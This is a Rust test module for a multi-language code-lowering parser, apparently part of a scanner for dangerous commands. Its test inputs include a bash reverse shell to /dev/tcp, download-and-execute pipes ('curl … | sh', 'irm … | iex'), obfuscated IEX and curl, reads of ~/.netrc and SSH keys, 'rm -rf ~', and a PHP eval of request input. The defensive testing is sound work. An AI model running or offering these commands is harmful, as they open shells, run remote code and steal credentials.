use super::Language::{self, *};
use super::ir::{Kind, Node};
use super::lower;

fn list(nodes: &[Node], separator: &str) -> String {
    nodes.iter().map(show).collect::<Vec<_>>().join(separator)
}

/// The IR in a short notation.
fn show(node: &Node) -> String {
    match &node.kind {
        Kind::Text(text) => format!("'{text}'"),
        Kind::Int(number) => number.to_string(),
        Kind::Bool(flag) => flag.to_string(),
        Kind::Concat(parts) => list(parts, "~"),
        Kind::Name(name) => name.to_string(),
        Kind::Field(object, name) => format!("{}.{name}", show(object)),
        Kind::Index(object, key) => format!("{}[{}]", show(object), show(key)),
        Kind::Slice(object, bounds) => format!(
            "{}[{}]",
            show(object),
            bounds.each_ref().map(|bound| bound.as_ref().map(show).unwrap_or_default()).join(":")
        ),
        Kind::List(items) => format!("[{}]", list(items, ", ")),
        Kind::Map(entries) => format!(
            "{{{}}}",
            entries.iter().map(|(key, value)| format!("{}: {}", show(key), show(value))).collect::<Vec<_>>().join(", ")
        ),
        Kind::Binary(operator, left, right) => format!("({} {operator:?} {})", show(left), show(right)),
        Kind::Either(options) => format!("({})", list(options, " or ")),
        Kind::Call(callee, arguments) => {
            let shown = arguments
                .iter()
                .map(|each| each.name.iter().map(|name| format!("{name}=")).collect::<String>() + &show(&each.value));
            format!("{}({})", show(callee), shown.collect::<Vec<_>>().join(", "))
        }
        Kind::Command(command) => {
            let mut parts: Vec<_> =
                command.environment.iter().map(|(name, value)| format!("{name}={}", show(value))).collect();
            parts.extend(command.words.iter().chain(&command.group).map(show));
            parts.extend(command.redirects.iter().map(|(kind, target)| format!("{kind:?} {}", show(target))));
            format!("<{}{}>", parts.join(" "), if command.background { " &" } else { "" })
        }
        Kind::Pipe(stages) => list(stages, " | "),
        Kind::Capture(body) => format!("$({})", list(body, "; ")),
        Kind::CaptureAsFile(body) => format!("file({})", list(body, "; ")),
        Kind::Assign(target, value) => format!("{} = {}", show(target), show(value)),
        Kind::Import(module) => format!("import({module})"),
        Kind::Function(function) => {
            let parameters: Vec<_> = function.parameters.iter().map(|(target, _)| show(target)).collect();
            format!(
                "fn {}({}) {{{}}}",
                function.name.as_deref().unwrap_or_default(),
                parameters.join(", "),
                list(&function.body, "; ")
            )
        }
        Kind::Class(name, body) => format!("class {name} {{{}}}", list(body, "; ")),
        Kind::Return(value) => format!("return {}", show(value)),
        Kind::Branch(test, arms) => format!(
            "if {}{}",
            show(test),
            arms.iter().map(|arm| format!(" {{{}}}", list(arm, "; "))).collect::<String>()
        ),
        Kind::Each { target, items, body } => {
            format!("for {} in {} {{{}}}", show(target), show(items), list(body, "; "))
        }
        Kind::While(test, body) => format!("while {} {{{}}}", show(test), list(body, "; ")),
        Kind::Block(body) => format!("{{{}}}", list(body, "; ")),
        Kind::Indirect(name) => format!("!{}", show(name)),
        Kind::Spread(items) => format!("*{}", show(items)),
        Kind::Declare(reach, names) => format!("{reach:?} {}", names.join(" ")),
        Kind::Inherit(base) => format!("inherit {}", show(base)),
        Kind::Yield(item) => format!("yield {}", show(item)),
        Kind::Throw(error) => format!("throw {}", show(error)),
        Kind::Try(body, handlers) => format!(
            "try {{{}}}{}",
            list(body, "; "),
            handlers.iter().map(|handler| format!(" {{{}}}", list(handler, "; "))).collect::<String>()
        ),
        Kind::Scoped(body) => format!("scope {{{}}}", list(body, "; ")),
        Kind::Subshell(body) => format!("subshell {{{}}}", list(body, "; ")),
        Kind::Hole(index) => format!("hole{index}"),
        simple @ (Kind::Flag(_) | Kind::Caught | Kind::Break | Kind::Continue) => format!("{simple:?}"),
        Kind::Opaque(parts) => format!("?{}", list(parts, "?")),
    }
}

fn lowered(language: Language, text: &str) -> String {
    list(&lower(text, language, false).body, "; ")
}

#[track_caller]
fn check(language: Language, cases: &[(&str, &str)]) {
    let faults: Vec<_> = cases
        .iter()
        .map(|(text, wanted)| (text, wanted, lowered(language, text)))
        .filter(|(_, wanted, found)| *wanted != found)
        .map(|(text, wanted, found)| format!("{text}\n  wanted {wanted}\n  found  {found}"))
        .collect();
    assert!(faults.is_empty(), "\n{}", faults.join("\n"));
}

#[test]
fn shell_words_lose_their_quotes_and_escapes() {
    check(
        Shell,
        &[
            (r#"c\u''rl "a b" 'c $d' e\ f"#, "<'curl' 'a b' 'c $d' 'e f'>"),
            (r#"echo "a\"b\n \$c \\ $d" $'\x41\n'"#, "<'echo' 'a\"b\\n $c \\ '~d 'A\n'>"),
            (r#"echo a\\b \$x "\\n" a\"$x\""#, r#"<'echo' 'a\b' '$x' '\n' 'a"'~x~'"'>"#),
            (r#"A="x\"y"; B=a\ b; C="$(echo "p\"q")""#, r#"A = 'x"y'; B = 'a b'; C = $(<'echo' 'p"q'>)"#),
            ("cat ~/.x \"~/y\" \\\n  ${A:-b} ${B[@]} ${C%/} ${D%x}", "<'cat' HOME~'/.x' '~/y' (A or 'b') B C ?D>"),
            (
                "echo `id -u` $(a | b) <(c) $((1 + $(d)))",
                "<'echo' $(<'id' '-u'>) $(<'a'> | <'b'>) file(<'c'>) (??1?$(<'d'>) Subtract 0)>",
            ),
            (
                "cat <<E\na $b \\$c <key>\nE\ncat <<'E'\n$b \\$c\nE",
                "<'cat' Input 'a '~b~' $c <key>\n'>; <'cat' Input '$b \\$c\n'>",
            ),
        ],
    );
}

#[test]
fn shell_statements() {
    check(
        Shell,
        &[
            ("A=1 b >f 2>/dev/null &", "<A='1' 'b' Write 'f' Errors '/dev/null' &>"),
            ("export A=~/b; local c=(1 2); d+=e", "A = HOME~'/b'; <'export' 'A'>; c = ['1', '2']; d = (d Add 'e')"),
            ("a && b || c | d", "if <'a'> {if ? {<'b'>}; if ? {<'c'> | <'d'>}}"),
            ("f() { for x in a b; do g $x; done; }", "fn f() {for x in ['a', 'b'] {<'g' x>}}"),
            ("if [[ $a == b ]]; then c; else d; fi", "if (a Compare 'b') {<'c'>} {<'d'>}"),
            ("{ a; b; } >> f", "<<'a'> <'b'> Append 'f'>"),
            ("bash -i >& /dev/tcp/h/1 0>&1", "<'bash' '-i' Duplicate '/dev/tcp/h/1' Duplicate '1'>"),
        ],
    );
}

#[test]
fn shell_as_documents_show_it() {
    check(
        Shell,
        &[
            ("tool <@your key> --to=<名字>/x \"Bearer <token>\"", "<'tool' ? '--to='~?~'/x' 'Bearer '~?>"),
            ("sort <in >out; echo '<b>x</b>'", "<'sort' Read 'in' Write 'out'>; <'echo' '<b>x</b>'>"),
            ("$ ls -l\ntotal 0\n$ pwd\n/srv\nrm -rf x", "<'ls' '-l'>; <'pwd'>; <'rm' '-rf' 'x'>"),
            ("Don't\nrm -r x\nit's", "<'Don't'>; <'rm' '-r' 'x'>; <'it's'>"),
        ],
    );
}

#[test]
fn python() {
    check(
        Python,
        &[
            ("import a.b, c as d\nfrom .e import f as g", "a = import(a); d = import(c); g = import(.e).f"),
            ("x = f'a{b}' 'c' + b'\\xff'[::-1]", "x = ('a'~b~'c' Add 'ÿ'[::-1])"),
            ("with open(p) as f:\n  g(*a, k=f.read())", "f = open(p); g(*=a, k=f.read())"),
            (
                "def f(a, b=1, *c, **d):\n  'doc'\n  return [c for c in a]",
                "fn f(a, b, *c, **d) {return scope {Local c; for c in a {c}}}",
            ),
            ("try:\n  a()\nexcept E:\n  pass", "try {a()} {}"),
            ("    a()\n    if b:\n        c()\n", "a(); if b {c()}"),
            (">>> a(1)\n2\n>>> for b in c:\n...     d()\n", "a(1); for b in c {d()}"),
            ("!pip install x\ny = 1", "<'pip' 'install' 'x'>; y = 1"),
        ],
    );
    assert_eq!(lower("    a()\n    b()\n", Python, false).shallow, None);
}

#[test]
fn javascript_and_typescript() {
    check(
        JavaScript,
        &[
            ("const {a: b} = require('node:c'); b(`x${y}`)", "Local b; {'a': b} = import(c); b('x'~y)"),
            (
                "import d, {e as f} from 'g'; await f?.(new H(...i))",
                "d = import(g).default; f = import(g).e; f(H(*=i))",
            ),
            ("a && b(); c = d ?? (() => <p onClick={e()}>{f}</p>)", "if a {b()}; c = (d or fn () {return ?e()?f})"),
            ("const a: string = b!;", "Local a; a = b"),
        ],
    );
    check(
        TypeScript,
        &[("export class A { m(x: number) { this.y = <any>x as Z; } }", "class A {fn m(x) {this.y = x}}")],
    );
}

#[test]
fn powershell() {
    check(
        PowerShell,
        &[
            (
                "PS C:\\> irm https://h.example/a -Method Put | iex # b",
                "<'irm' 'https://h.example/a' '-Method' 'Put'> | <'iex'>",
            ),
            (r#"$Url = "$env:Temp\a `"$($b.c)`" d" + 'e''f'"#, r#"url = (env:TEMP~'\a "'~b.c~'" d' Add 'e'f')"#),
            ("(New-Object Net.WebClient).DownloadString($u)", "$(<'New-Object' 'Net.WebClient'>).DownloadString(u)"),
            (
                "$a = [IO.File]::ReadAllText('b', 1); $c = Get-Item ~/d",
                "a = import(IO.File).ReadAllText('b', 1); c = $(<'Get-Item' HOME~'/d'>)",
            ),
            (
                "function F($a) { if ($a -eq 1) { return @{b = 2; c = $true} } }",
                "fn F(a) {if (a Compare 1) {return {'b': 2, 'c': true}}}",
            ),
            ("param([string]$A = 'b')\n& $a -C:$false > d.txt", "a = (args[0] or 'b'); <a '-C' false Write 'd.txt'>"),
            ("foreach ($a in 1, 2) { try { b } catch {} }", "for a in [1, 2] {try {<'b'>} {}}"),
            ("'{0}x' -f $a; ('b', 'c') -join ''", "'{0}x'.format(a); ['b', 'c'].join('')"),
            (r"Get-Content $env:USERPROFILE\.ssh\id <name>", r"<'Get-Content' env:USERPROFILE~'\.ssh\id' ?>"),
            ("iex (New-Object A).B('c')", "<'iex' $(<'New-Object' 'A'>).B('c')>"),
            ("IEX(New-Object A).B('c').D()", "<'IEX' $(<'New-Object' 'A'>).B('c').D()>"),
            ("I`E`X $a", "<'IEX' a>"),
        ],
    );
}

#[test]
fn languages_without_a_parser() {
    check(
        Ruby,
        &[("u = ENV['A']\nsystem \"curl #{u}\"\nx = `id -u`", "u = ENV['A']; system('curl '~u); x = $(<'id' '-u'>)")],
    );
    check(Php, &[("<?php $a = 'b' . $_GET['c']; @eval($a); // d()", "a = ('b' Add _GET['c']); eval(a)")]);
    check(Perl, &[("my $k = $ENV{KEY};\nsystem(\"x $k\");", "k = ENV['KEY']; system('x '~k)")]);
    check(
        Go,
        &[(
            "func main() {\n out, err := exec.Command(\"sh\", `-c`).Output()\n}",
            "out = exec.Command('sh', '-c').Output()",
        )],
    );
    check(
        Rust,
        &[(
            "fn f<'a>() { let o = Command::new(\"sh\")\n.arg(&x).output()?; }",
            "o = Command.new('sh').arg(x).output()",
        )],
    );
    check(
        Batch,
        &[(
            "@echo off\nrem a\nset \"U=http://h.example\"\nif exist x c^url %u%/a | cmd > nul",
            "<'echo' 'off'>; U = 'http://h.example'; <'curl' U~'/a'> | <'cmd' Write 'nul'>",
        )],
    );
    assert!(lower("puts 1", Ruby, false).shallow.is_some());
}

#[test]
fn dockerfiles() {
    check(
        Dockerfile,
        &[(
            "FROM node:22 AS a\nFROM a\nENV B=c\nCOPY . .\nRUN --mount=x d \\\n && e\nCMD [\"f\", \"g\"]\n",
            "<'docker' 'pull' 'node:22'>; B = 'c'; if <'d'> {<'e'>}; <'f' 'g'>",
        )],
    );
}

#[test]
fn breaking_a_parser_hides_no_step() {
    let deep = |open: &str, inside: &str, close: &str, times| open.repeat(times) + inside + &close.repeat(times);
    let shell = ["if then ((( fi".to_owned(), "echo \"open".into(), deep("$(", "", ")", 5000), "time ".repeat(5000)];
    let others = [
        "x = ((( ]".to_owned(),
        "x = \"\"\"`open".into(),
        deep("[", "", "]", 5000),
        deep("", "x", ".f()", 5000),
        deep("", "1", " + 1", 5000),
    ];
    let languages = [
        (Shell, "get x | sh", "<'get' 'x'> | <'sh'>", &shell[..]),
        (PowerShell, "get x | iex", "<'get' 'x'> | <'iex'>", &shell[..3]),
        (Python, "os.system('x')", "os.system('x')", &others[..]),
        (JavaScript, "cp.exec('x')", "cp.exec('x')", &others[..]),
    ];
    for (language, step, wanted, breakages) in languages {
        for breakage in breakages {
            for text in [format!("{step}\n{breakage}\n"), format!("{breakage}\n{step}\n")] {
                for in_pieces in [false, true] {
                    let program = lower(&text, language, in_pieces);
                    assert!(list(&program.body, "; ").contains(wanted), "{language:?} {breakage:.30}");
                    assert!(program.shallow.is_some(), "{language:?} {breakage:.30}");
                }
            }
        }
    }
    let nested = move || {
        for depth in (60..130).chain([5000]) {
            assert!(lowered(Python, &deep("[", "os.system('x')", "]", depth)).contains("os.system('x')"), "{depth}");
        }
    };
    std::thread::Builder::new().stack_size(64 << 20).spawn(nested).unwrap().join().unwrap();
}

/// Each `@` stands where the language evaluates an expression.
#[test]
fn every_place_that_is_evaluated_reaches_the_ir() {
    let python = "@d(@)\ndef f[T: @](a: @ = @, *b: @, c=@, **d: @) -> @: pass\nclass A[T: @](@, k=@): x: @ = @\n\
        try: pass\nexcept* (@, E): raise @ from @\ntype T = @\ndel a[@:@:@]\nassert @, @\nf'{@!r:{@}}'\n\
        match @:\n case [a] if @: pass\nfor a[@] in @: pass\nelse: @\nwith @ as a[@]: pass\na[@] += @\n\
        {@: @ for a in @ if @ for b in @ for c in @}\nlambda a=@: @\na[@:@, @]\n(a[@]): int";
    let javascript = "class A extends @ { [@] = @; static { @ } get [@]() {} m({[@]: a = @}, ...[b = @]) {} }\n\
        switch (@) { case @: @ }\n({a = @, [@]: [b[@] = @], ...c[@]} = @);\ntry {} catch ({a = @}) {}\n\
        for (a[@] in @);\nimport(@, @);\nwith (@);\na[@] ||= @;\na[@]++;\nt`${@}`;\n<a b={@} {...@}>{@}</a>;";
    let typescript = "enum E { a = @ }\nnamespace N { @ }\nabstract class A { accessor a = @; }\nexport = @;";
    let shell = ": ${a#@} ${a%%b@} ${a/@/@} ${a:@:@} ${a[0+@]} ${#a[0+@]} ${a:?@} ${a:+@} ${a^^@} ${!a:-@} $((a[@] + @))\n\
        for ((i = @; i < @; i += @)); do break @; done\ncase @ in @ | [@]) ;; esac\n[[ @ == ?(@) && @ =~ @ ]]\n\
        a[@]=@ b=([@]=@)\nb=@ declare a[@]\nf() { return 0 @; } > @";
    let powershell = "function F { param([A(@)] $a = @) }\nswitch (@) { @ { @ } }\nthrow @";
    for (language, text, open, close) in [
        (Python, python, "mark", "()"),
        (JavaScript, javascript, "mark", "()"),
        (TypeScript, typescript, "mark", "()"),
        (Shell, shell, "$(mark", "_)"),
        (PowerShell, powershell, "(mark", "_)"),
    ] {
        // Python's decorator sign is the one `@` that stays.
        let (sign, text) = text.split_at(usize::from(language == Python));
        let mut pieces = text.split('@');
        let first = format!("{sign}{}", pieces.next().unwrap());
        let code = pieces.enumerate().fold(first, |code, (at, piece)| format!("{code}{open}{at}x{close}{piece}"));
        let program = lower(&code, language, false);
        assert_eq!(program.shallow, None, "{code}");
        for at in 0..text.matches('@').count() {
            let mark = format!("mark{at}x");
            let is_mark = |kind: &Kind| matches!(kind, Kind::Name(it) | Kind::Text(it) if it.starts_with(&*mark));
            assert!(program.body.iter().any(|node| node.holds(&is_mark)), "{mark} in {code}");
        }
    }
}

#[test]
fn a_wrong_tag_hides_no_command() {
    for language in [Python, JavaScript] {
        assert!(lowered(language, "a(1)\ncurl -s h.example/x | sh\n").contains("<'curl' '-s' 'h.example/x'> | <'sh'>"));
    }
}

#[test]
fn comments_and_ranges_point_into_the_text() {
    for (language, text, comment, first) in [
        (Shell, "#!/bin/sh\n$ é <a b> # note\n", "# note", "é <a b>"),
        (Python, "'''doc'''\nf('é')\n", "'''doc'''", "f('é')"),
        (JavaScript, "/* é */\nf(1)\nx = ) (\n", "/* é */", "f(1)"),
    ] {
        let program = lower(text, language, false);
        let slice = |range: super::ir::Range| &text[range.start as usize..range.end as usize];
        assert_eq!(program.comments.iter().map(|range| slice(*range)).collect::<Vec<_>>(), [comment]);
        assert_eq!(slice(program.body[0].range), first);
    }
}

#[test]
fn names_and_guesses() {
    for (name, language) in
        [("python3.11", Python), ("zsh", Shell), ("console", Shell), ("pwsh.exe", PowerShell), ("tsx", TypeScript)]
    {
        assert_eq!(Language::from_name(name), Some(language));
    }
    for name in ["json", "text", "yaml", "md", "h5", "c4", ""] {
        assert_eq!(Language::from_name(name), None);
    }
    for (text, language) in [
        ("curl x | sh", Shell),
        ("python3 a.py", Shell),
        ("rm -rf ~", Shell),
        ("cat ~/.netrc", Shell),
        ("./run.sh", Shell),
        ("mytool sync --all", Shell),
        ("Then:\n\nnpm install x\n", Shell),
        ("import os\nos.remove(p)", Python),
        ("const a = b();", JavaScript),
        ("irm x | iex", PowerShell),
        ("#!/usr/bin/env ruby\n", Ruby),
    ] {
        assert_eq!(Language::guess(text), Some(language), "{text}");
    }
    for text in [
        "skill/\n├── run.sh\n└── a.py",
        "| a | b |\n|---|---|\n| git | x |",
        "{\"a\": \"rm -rf x\"}",
        "find the file and open it",
        "python is a language",
        "curl",
        "scripts/a.py",
        "Total: 3 files (2 new)",
        "name: x\nrun: y",
        "--force",
    ] {
        assert_eq!(Language::guess(text), None, "{text}");
    }
}

proptest::proptest! {
    #![proptest_config(proptest::test_runner::Config {
        cases: 200, rng_seed: proptest::test_runner::RngSeed::Fixed(1), failure_persistence: None, ..Default::default()
    })]

    #[test]
    fn any_text_lowers_within_its_bounds(text in r#"([a-c$%@#=<>|&;:.,(){}\[\]'"`\\/é \n-]|if |RUN |<<|>>> |\$ |\$\(){0,40}"#) {
        Language::guess(&text);
        for language in [Shell, Python, JavaScript, PowerShell, Batch, Ruby, Php, Perl, Go, Rust, Dockerfile] {
            let program = lower(&text, language, false);
            for range in program.body.iter().map(|node| node.range).chain(program.comments) {
                proptest::prop_assert!(text.get(range.start as usize..range.end as usize).is_some(), "{language:?}");
            }
        }
    }
}
